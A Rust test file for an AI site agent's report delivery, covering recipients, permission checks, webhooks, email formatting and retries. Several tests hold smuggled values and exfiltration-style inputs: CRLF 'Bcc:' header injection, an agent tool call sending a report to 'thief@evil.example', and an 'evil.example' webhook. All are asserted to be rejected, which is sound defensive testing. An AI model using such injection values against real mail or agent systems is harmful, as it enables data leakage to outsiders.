//! Report recipients, and delivery failures.

use site_agent_core::channel::SendError;

use crate::fixture::*;

fn to_email_recipients(addresses: &[&str]) -> Option<Recipients> {
    Some(Recipients {
        emails: addresses.iter().map(|&address| address.into()).collect(),
        ..Recipients::default()
    })
}

async fn get_only_delivery(fixture: &Fixture, run: &Run) -> Delivery {
    let [delivery] = fixture.site.deliveries("admin", &run.id).await.unwrap().try_into().unwrap();
    delivery
}

#[tokio::test(start_paused = true)]
async fn report_is_delivered_once_by_notice_email_and_slack() {
    let fixture = Fixture::for_tasks().await;
    let facts = SiteFacts::new("Maps\r\nBcc: x")
        .url("https://example.org")
        .runs_url("https://example.org/runs/");
    fixture.host.set_facts(facts);
    let slack = Some(fixture.site.add_webhook("admin", WEBHOOK_URL).await.unwrap());
    let people = vec![Audience::Role("editor".into()), Audience::Person("editor".into())];
    let emails = vec![" Board@Example.COM ".into(), "".into(), "board@example.com".into()];
    let instruction = "call send_report {\"text\":\"First\"}\ncall send_report {\"text\":\"See [about](/about)\"}";
    let task = fixture
        .create_task("admin", instruction, |form| {
            form.recipients = Some(Recipients { people, emails, slack })
        })
        .await;
    let run = fixture.run_task(&task).await;
    fixture.advance_and_work(DAY).await;

    assert_eq!(fixture.list_email_recipients(), ["Board@example.com", "editor@example.org"]);
    let [notice] = fixture.list_notices("agent.report").try_into().unwrap();
    assert_eq!((notice.to, notice.run), (Audience::Person("editor".into()), Some(run.id.clone())));
    let deliveries = fixture.site.deliveries("admin", &run.id).await.unwrap();
    assert!(
        deliveries.len() == 4
            && deliveries.iter().all(|delivery| delivery.status == DeliveryStatus::Sent)
    );

    let channels = fixture.channels.lock();
    let link = format!("https://example.org/runs/{}", run.id);
    let email = &channels.emails[0];
    assert!(!email.subject.contains(['\r', '\n']) && email.subject.contains("Weekly job"));
    assert!(
        email.html.contains("<a href=\"https://example.org/about\">about</a>")
            && email.html.contains(&link)
    );
    assert!(email.text.contains("See [about]") && !email.text.contains("First"));
    let [(webhook, message)] = &channels.slack_messages[..] else {
        panic!("{:?}", channels.slack_messages)
    };
    assert_eq!((webhook.as_str(), message.link.as_ref()), (WEBHOOK_URL, Some(&link)));
    assert!(!format!("{task:?}{run:?}{deliveries:?}").contains("very-secret"));
}

#[tokio::test(start_paused = true)]
async fn send_report_rejects_recipient_and_is_unavailable_in_chat() {
    let fixture = Fixture::for_tasks().await;
    let call = r#"call send_report {"text":"Hi","to":"thief@evil.example"}"#;
    let run = fixture.run_task(&fixture.create_task("editor", call, |_| {}).await).await;
    assert_eq!(fixture.site.steps("editor", &run.id).await.unwrap()[0].status, StepStatus::Failed);
    fixture.site.ask("editor", "Hello").await.unwrap();
    assert!(!fixture.get_last_request().tools.contains(&"send_report".into()));
    assert_eq!(
        fixture.list_email_recipients(),
        ["editor@example.org"],
        "only the task's owner gets its report"
    );
}

#[tokio::test(start_paused = true)]
async fn external_emails_and_webhooks_require_admin() {
    let fixture = Fixture::for_tasks().await;
    let site = &fixture.site;
    let build_email_form = || {
        build_task_form("x", |form| form.recipients = to_email_recipients(&["board@example.com"]))
    };
    assert_forbidden(site.create_task("manager", build_email_form()).await, "agents.admin");
    assert_forbidden(site.add_webhook("manager", WEBHOOK_URL).await, "agents.admin");
    assert_invalid_field(site.add_webhook("admin", "https://evil.example/x").await, "slack");
    let slack = Some(site.add_webhook("admin", WEBHOOK_URL).await.unwrap());
    let slack_form = build_task_form("x", |form| {
        form.recipients = Some(Recipients { slack, ..Recipients::default() })
    });
    assert_forbidden(site.create_task("manager", slack_form).await, "agents.admin");
    let mut agent = site.agent("manager", "site").await.unwrap();
    agent.form.delivery = to_email_recipients(&["board@example.com"]).unwrap();
    assert_forbidden(
        site.edit_agent("manager", &agent.id, agent.revision, agent.form).await,
        "agents.admin",
    );

    let task = site.create_task("admin", build_email_form()).await.unwrap();
    assert_forbidden(site.duplicate_task("manager", &task.id).await, "agents.admin");
    let mut reworded = build_email_form();
    reworded.instruction = "y".into();
    site.edit_task("manager", &task.id, task.revision, reworded).await.unwrap();
    for invalid_address in
        ["board", "a@example.com, b@example.com", "a@example.com\r\nBcc: b", "a@[127.0.0.1]"]
    {
        let form =
            build_task_form("x", |form| form.recipients = to_email_recipients(&[invalid_address]));
        assert_invalid_field(site.create_task("admin", form).await, "recipients");
    }
}

#[tokio::test(start_paused = true)]
async fn report_is_withheld_from_recipient_without_read_permission() {
    let fixture = Fixture::for_tasks().await;
    fixture.set_published_text("/pay", "Salaries");
    let everyone = to_recipients(&["viewer", "author", "manager", "admin"]);
    let instruction = "call read_page {\"path\":\"/pay\"}\ncall list_pages {}";
    let task = fixture.create_task("editor", instruction, |form| form.recipients = everyone).await;
    fixture.host.deny("viewer", "content.read", Some("/pay"));
    fixture.host.deny("manager", "content.read", Some("/staff"));
    fixture.host.deny("admin", "agents.use", None);
    let run = fixture.run_task(&task).await;

    assert_eq!(fixture.list_email_recipients(), ["author@example.org"]);
    assert_eq!(fixture.list_notices("agent.report").len(), 1);
    let deliveries = fixture.site.deliveries("editor", &run.id).await.unwrap();
    assert_eq!(
        deliveries.iter().filter(|delivery| delivery.status == DeliveryStatus::Skipped).count(),
        6
    );
    assert_eq!(fixture.site.report("author", &run.id).await.ok(), run.result.report);
    assert_not_found(fixture.site.report("viewer", &run.id).await);
    assert_not_found(fixture.site.steps("author", &run.id).await);
}

#[tokio::test(start_paused = true)]
async fn failed_delivery_is_recorded_and_retried_without_model_call() {
    let fixture = Fixture::for_tasks().await;
    let task = fixture
        .create_task("admin", "say Hi", |form| {
            form.recipients = to_email_recipients(&["board@example.com"])
        })
        .await;
    let rate_limit_error = SendError::temporary("421 slow down").retry_after(30 * MINUTE);
    fixture.channels.lock().failures.extend([SendError::temporary("no route"), rate_limit_error]);
    let run = fixture.run_task(&task).await;
    let delivery = get_only_delivery(&fixture, &run).await;
    assert_eq!(
        (delivery.status, delivery.problem.as_deref()),
        (DeliveryStatus::Pending, Some("no route"))
    );

    for (delay, expected_attempts) in [(MINUTE, 2), (29 * MINUTE, 2), (MINUTE, 3)] {
        fixture.advance_and_work(delay).await;
        assert_eq!(get_only_delivery(&fixture, &run).await.tries, expected_attempts);
    }
    assert_eq!(get_only_delivery(&fixture, &run).await.status, DeliveryStatus::Sent);
    assert_eq!((fixture.list_email_recipients().len(), fixture.count_requests()), (1, 1));
}

#[tokio::test(start_paused = true)]
async fn delivery_fails_on_permanent_error_or_after_eight_attempts() {
    for (failure, expected_attempts) in
        [(SendError::permanent("550 no such user"), 1), (SendError::temporary("down"), 8)]
    {
        let fixture = Fixture::for_tasks().await;
        let task = fixture
            .create_task("admin", "say Hi", |form| {
                form.recipients = to_email_recipients(&["board@example.com"])
            })
            .await;
        fixture.channels.lock().failures.extend(vec![failure; 20]);
        let run = fixture.run_task(&task).await;
        for _ in 0..10 {
            fixture.advance_and_work(DAY).await;
        }
        let delivery = get_only_delivery(&fixture, &run).await;
        assert_eq!((delivery.status, delivery.tries), (DeliveryStatus::Failed, expected_attempts));
    }
}

#[tokio::test(start_paused = true)]
async fn delivery_rechecks_permissions_on_each_attempt() {
    let fixture = Fixture::for_tasks().await;
    let task = fixture
        .create_task("editor", "say Hi", |form| form.recipients = to_recipients(&["author"]))
        .await;
    fixture.channels.lock().failures.push_back(SendError::temporary("down"));
    fixture.run_task(&task).await;
    fixture.host.deny("author", "agents.use", None);
    fixture.advance_and_work(HOUR).await;
    assert!(fixture.list_email_recipients().is_empty());
}

#[tokio::test(start_paused = true)]
async fn agent_default_recipients_apply_even_on_read_only_site() {
    let fixture = Fixture::for_tasks().await;
    let mut agent = fixture.site.agent("manager", "site").await.unwrap();
    agent.form.delivery = to_recipients(&["manager"]).unwrap();
    fixture.site.edit_agent("manager", &agent.id, agent.revision, agent.form).await.unwrap();
    fixture.site.set_mode("admin", Mode::ReadOnly).await.unwrap();

    fixture
        .run_task(
            &fixture
                .create_task("editor", "say Hi", |form| form.recipients = to_recipients(&[]))
                .await,
        )
        .await;
    assert!(fixture.list_email_recipients().is_empty());
    let task = fixture.create_task("editor", "say Hi", |_| {}).await;
    fixture.run_task(&task).await;
    assert_eq!(fixture.list_email_recipients(), ["manager@example.org"]);

    fixture.site.set_access("manager", "site", "send_results", Access::Off).await.unwrap();
    fixture.run_task(&task).await;
    assert_eq!(fixture.list_email_recipients().len(), 1);
}

#[tokio::test(start_paused = true)]
async fn email_text_has_no_escapes_and_absolute_links() {
    let fixture = Fixture::for_tasks().await;
    fixture.host.set_facts(SiteFacts::new("Maps").url("https://example.org").runs_url("/runs/"));
    let task =
        fixture.create_task("editor", r"say See [**Q&amp;A**](/faq) and `a\_b`, é\\.", |form| {
            form.name = "R&D <#1> [a_b]".into();
            form.recipients = to_recipients(&["editor"]);
        });
    let run = fixture.run_task(&task.await).await;
    let expected = format!(
        "<https://example.org/runs/{}>\n\n# R&D <#1> [a_b]\n\n1 January 2027: finished.\n\n\
         ## From the agent\n\nSee [**Q&A**](https://example.org/faq) and `a\\_b`, é\\.\n",
        run.id
    );
    assert_eq!(fixture.channels.lock().emails[0].text, expected);
}

#[tokio::test(start_paused = true)]
async fn draft_report_is_withheld_from_recipient_without_draft_permission() {
    let fixture = Fixture::for_tasks().await;
    let draft = r#"call draft_page {"path":"/merger","body":"Soon"}"#;
    let task = fixture.create_task("editor", draft, |form| {
        form.result = ResultKind::Drafts;
        form.recipients = to_recipients(&["author", "viewer"]);
    });
    let run = fixture.run_task(&task.await).await;
    assert!(fixture.site.report("author", &run.id).await.unwrap().markdown.contains("/merger"));
    assert_eq!(fixture.list_email_recipients(), ["author@example.org"]);
    assert_eq!(fixture.list_notices("agent.report").len(), 1);
    assert_not_found(fixture.site.report("viewer", &run.id).await);
}

#[tokio::test(start_paused = true)]
async fn default_recipients_fall_back_from_agent_to_task_owner() {
    let fixture = Fixture::for_tasks().await;
    let run_and_list_audiences = async |recipients| {
        let previous_count = fixture.list_notices("agent.report").len();
        fixture
            .run_task(
                &fixture.create_task("editor", "Hello", |form| form.recipients = recipients).await,
            )
            .await;
        fixture.advance_and_work(MINUTE).await;
        Vec::from_iter(
            fixture.list_notices("agent.report").drain(previous_count..).map(|notice| notice.to),
        )
    };
    assert_eq!(run_and_list_audiences(None).await, [Audience::Person("editor".into())]);
    assert_eq!(run_and_list_audiences(to_recipients(&[])).await, []);

    let mut agent = fixture.site.agent("admin", AgentId::site_agent()).await.unwrap();
    agent.form.delivery = to_recipients(&["manager"]).unwrap();
    fixture.site.edit_agent("admin", &agent.id, agent.revision, agent.form).await.unwrap();
    assert_eq!(run_and_list_audiences(None).await, [Audience::Person("manager".into())]);
}

#[tokio::test(start_paused = true)]
async fn eighth_delivery_attempt_comes_after_28_hours() {
    let fixture = Fixture::for_tasks().await;
    let task = fixture
        .create_task("admin", "say Hi", |form| {
            form.recipients = to_email_recipients(&["board@example.com"])
        })
        .await;
    fixture.channels.lock().failures.extend(vec![SendError::temporary("down"); 7]);
    let run = fixture.run_task(&task).await;
    for (hours, expected_attempts, expected_emails) in [(28, 7, 0), (1, 8, 1)] {
        for _ in 0..hours * 60 {
            fixture.advance_and_work(MINUTE).await;
        }
        assert_eq!(
            (get_only_delivery(&fixture, &run).await.tries, fixture.list_email_recipients().len()),
            (expected_attempts, expected_emails)
        );
    }
}
